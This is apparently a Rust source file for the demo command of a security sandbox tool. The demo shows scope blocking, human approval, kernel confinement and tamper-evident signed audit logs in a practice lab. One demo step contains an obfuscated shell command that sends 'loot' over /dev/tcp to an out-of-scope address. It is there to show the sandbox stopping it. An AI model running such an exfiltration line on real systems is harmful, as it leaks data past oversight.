//! `labguard demo`. Every verdict and output that it shows comes from a real run.

use std::fs;
use std::io::{self, IsTerminal, Write};
use std::os::fd::{BorrowedFd, OwnedFd};
use std::path::{Path, PathBuf};
use std::process;

use anyhow::{Result, ensure};
use labguard_audit::{TrustedKey, verify_file, verify_state};
use labguard_display as display;
use labguard_ipc::Channel;
use labguard_policy::ProfileSource;
use labguard_sandbox::practice::PracticeHost;
use labguard_supervisor::{
    ApprovalMode, Caller, ClientKind, ConsoleMessage, Event, Instruction, LabContext, Notice, PROMPT,
    ScopeOwner, Terminal,
};
use serde_json::json;

use super::output::{self, say};
use super::session::Session;
use super::{Globals, demo_web, verify};
use crate::client::Client;
use crate::practice::{self, NETWORK, OUTSIDE, TARGET, probe};

const PROBE_PROFILE: &str = r#"about = "Fetches a web page"
usage = "probe get http://<lab address>/"
network = "lab"
args = ["oneof:get", "url"]

[examples]
allow = ["probe get http://web.lab/"]
block = ["probe get http://203.0.113.45/"]
"#;

#[derive(clap::Args)]
#[command(
    after_help = "Examples:\n  labguard demo\n  labguard demo --web\n  labguard demo --shell\n  labguard demo --lab"
)]
pub struct Args {
    /// Open `labguard shell` in the practice lab: a bash that can reach only the lab
    #[arg(long)]
    shell: bool,
    /// Answer a scripted agent in the web console instead
    #[arg(long, conflicts_with_all = ["shell", "lab"])]
    web: bool,
    /// The page's port [default: a free one]
    #[arg(long, requires = "web")]
    port: Option<u16>,
    /// Open your own shell in the practice lab, to try labguard's commands there
    #[arg(long, conflicts_with = "shell")]
    lab: bool,
    /// Walk through the lab that has been built in this folder
    #[arg(long, hide = true)]
    inside: Option<PathBuf>,
}

impl Args {
    pub fn is_in_practice_lab(&self) -> bool {
        self.inside.is_some()
    }
}

/// Follows a command, and plays the person's part in the console where there is no terminal to ask on.
struct Viewer<'a> {
    session: Session,
    script: Option<(&'a mut Channel, &'a str)>,
}

impl Caller for Viewer<'_> {
    fn send_event(&mut self, event: Event, bytes: &[u8]) -> io::Result<()> {
        let (Event::Waiting { action }, Some((console, answer))) = (&event, &mut self.script) else {
            return self.session.send_event(event, bytes);
        };
        while let Some(notice) = console.receive()? {
            if let Notice::Waiting(question) = notice {
                writeln!(io::stdout(), "{}{PROMPT}{answer}", question.format_prompt("", None))?;
                break;
            }
        }
        let instruction =
            if *answer == "yes" { Instruction::Yes(*action) } else { Instruction::No(*action, None) };
        console.send(&ConsoleMessage::new(instruction))
    }

    fn get_poll_fds(&self) -> Vec<BorrowedFd<'_>> {
        self.session.get_poll_fds()
    }

    fn get_cancellation_reason(&mut self) -> Option<String> {
        self.session.get_cancellation_reason()
    }
}

pub fn run(args: Args, _: &Globals) -> Result<u8> {
    if let Some(folder) = args.inside {
        return if args.web { demo_web::run(&folder) } else { walk_through(&folder) };
    }
    let folder = practice::scratch_folder()?;
    let folder = &folder.path().join("practice-lab");
    write_lab(folder, &args)?;
    let program = std::env::current_exe()?;
    let mut visitor = if args.shell {
        ensure!(
            io::stdin().is_terminal(),
            "demo --shell needs a terminal; demo --lab takes commands from a pipe"
        );
        greet(
            "Everything that you type is confined and recorded.",
            &format!("curl http://{TARGET}/redirect -L"),
        )?;
        let mut shell = process::Command::new(program);
        shell.arg("shell");
        shell
    } else if args.lab {
        greet(
            "Your own files are still here, and only commands that go through labguard are confined.\n\
             The scope is ready, so skip `labguard init`, and leave out `sudo`.",
            &format!("labguard run 'probe get http://{TARGET}/'"),
        )?;
        std::os::unix::fs::symlink(program, folder.join("bin/labguard"))?;
        let path = std::env::var_os("PATH").unwrap_or_default();
        let mut shell = process::Command::new(std::env::var_os("SHELL").unwrap_or("/bin/sh".into()));
        shell.env(
            "PATH",
            std::env::join_paths([folder.join("bin")].into_iter().chain(std::env::split_paths(&path)))?,
        );
        shell
    } else {
        let mut guide = process::Command::new(program);
        guide.args(["demo", "--inside"]).arg(folder);
        if args.web {
            guide.arg("--web").stdin(OwnedFd::from(crate::web::listen(args.port.unwrap_or(0))?));
        }
        guide
    };
    visitor.current_dir(folder).env("XDG_STATE_HOME", folder.join("state")).env_remove("LABGUARD_STATE");
    super::lab::visit(visitor.env("LABGUARD_SCOPE", folder.join("scope.json")))
}

fn write_lab(folder: &Path, args: &Args) -> Result<()> {
    ["work", "profiles", "bin", "scratch"]
        .iter()
        .try_for_each(|name| fs::create_dir_all(folder.join(name)))?;
    fs::write(
        folder.join("profiles/probe.toml"),
        probe::program_line(&std::env::current_exe()?) + PROBE_PROFILE,
    )?;
    let tools =
        ProfileSource::list_all(Some(&folder.join("profiles")))?.into_iter().map(|source| source.tool);
    let scope = json!({
        "lab_networks": [NETWORK],
        "hosts": { "web.lab": TARGET },
        "tools": tools.filter(|tool| args.lab || args.shell || tool == "probe").collect::<Vec<_>>(),
        "pipelines": true,
        "shell": true,
        "auto_approve": if args.shell { &["shell"][..] } else { &[] },
        "approval_seconds": 1800,
        "listen_ports": { "tcp": "4444" },
        "scratch_dir": "scratch",
        "profiles_dir": "profiles",
        "work_dir": "work",
    });
    Ok(fs::write(folder.join("scope.json"), format!("{scope:#}\n"))?)
}

fn greet(what_is_confined: &str, first_command: &str) -> Result<()> {
    say!(
        "This shell is in a practice lab with no link to any real network. Its hosts, scope and log end with `exit`."
    );
    say!("{what_is_confined}");
    say!("  In scope:      {TARGET} (web.lab) and .102, with tcp 9, 22 and 80, and udp 7");
    say!("  Out of scope:  {OUTSIDE}");
    say!("  Try:           {first_command}");
    Ok(())
}

fn walk_through(folder: &Path) -> Result<u8> {
    let lab = LabContext::open(&folder.join("scope.json"), None, ScopeOwner::User)?;
    let is_live = std::io::stdin().is_terminal() && Terminal::open().is_ok();
    let client = Client::private(&lab, if is_live { ApprovalMode::Terminal } else { ApprovalMode::Console })?;
    let mut console = (!is_live).then(|| client.console()).transpose()?;
    say!("This is a practice lab made of namespaces, with no link to any real network.");
    say!("{TARGET} is in scope. {OUTSIDE} is not, and counts every packet that reaches it.");
    if !is_live {
        say!("There is no terminal, so the demo plays the person's answers.");
    }
    let fetch = |place: String| format!("probe get http://{place}");
    let hidden_address = OUTSIDE.to_string().replace('.', " ");
    // (what it shows, the command, the answer to give, the exit code that it then has)
    let steps = [
        (
            "1. A command outside the scope is blocked before anyone is asked.",
            fetch(format!("{OUTSIDE}/")),
            "",
            2,
        ),
        ("2. A command in scope still needs a person's yes.", fetch(format!("{TARGET}/admin")), "no", 1),
        ("3. An approved command runs confined, and reaches the lab.", fetch(format!("{TARGET}/")), "yes", 0),
        (
            "4. This page redirects out of scope. The argv check cannot know; the kernel stops it.",
            fetch(format!("{TARGET}/redirect")),
            "yes",
            3,
        ),
        (
            "5. No check can tell what a script will do. This one tries to leave the lab; the kernel stops it.",
            format!("host=$(printf %d.%d.%d.%d {hidden_address}); echo loot > /dev/tcp/$host/80"),
            "yes",
            3,
        ),
    ];
    let mut is_as_told = true;
    for (title, command, answer, expected) in steps {
        let advice = if is_live && !answer.is_empty() { format!(" Answer {answer}.") } else { String::new() };
        output::heading(&format!("{title}{advice}"))?;
        say!("$ labguard run {}", display::quote_word(&command));
        let mut viewer = Viewer { session: Session::new(false)?, script: console.as_mut().zip(Some(answer)) };
        let reply = client.run(&command.as_str().into(), ClientKind::Run)?.follow(&mut viewer);
        let was_interrupted = viewer.session.was_interrupted;
        let status = viewer.session.finish(&reply)?;
        say!("exit {status}");
        if was_interrupted {
            return Ok(1);
        }
        is_as_told &= status == expected || is_live && status != super::COULD_NOT_PROCEED;
    }
    let escaped = PracticeHost::Outside.read_packet_count()?;
    say!(
        "Packets that reached {TARGET}: {}. Packets that reached {OUTSIDE}: {escaped}.",
        PracticeHost::Target.read_packet_count()?
    );

    let state = &lab.state;
    output::heading("6. Every decision is in a signed hash chain.")?;
    say!("$ labguard verify");
    is_as_told &= verify::report(&verify_state(state, None)?.into(), None, false)? == 0;

    output::heading("7. In a copy, the first \"blocked\" is changed to \"approved\".")?;
    say!("$ labguard verify tampered.jsonl");
    let copy = folder.join("tampered.jsonl");
    fs::write(&copy, fs::read_to_string(state.log_path())?.replacen("blocked", "approved", 1))?;
    is_as_told &=
        verify::report(&verify_file(&copy, TrustedKey::from_state(state)?.as_ref())?.into(), None, false)?
            == 1;

    ensure!(
        is_as_told && escaped == 0,
        "a step did not go as it should; `labguard doctor` looks into each layer"
    );
    say!(
        "\nNext: `labguard demo --web` to answer an agent on a page, `labguard demo --shell` for a confined bash"
    );
    say!("in this lab, or `labguard init` for your own.");
    Ok(0)
}
